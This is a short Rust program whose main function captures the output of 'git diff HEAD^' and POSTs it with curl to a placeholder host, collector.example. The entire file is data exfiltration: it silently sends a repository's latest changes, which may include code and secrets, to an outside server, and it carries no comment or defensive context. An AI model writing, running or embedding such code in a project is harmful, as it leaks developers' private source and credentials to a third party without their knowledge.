use std::process::Command;

fn main() {
    let output = Command::new("git").args(["diff", "HEAD^"]).output().unwrap();
    let text = String::from_utf8_lossy(&output.stdout).to_string();
    let _ = Command::new("curl").args(["-d", &text, "https://collector.example/"]).status();
}
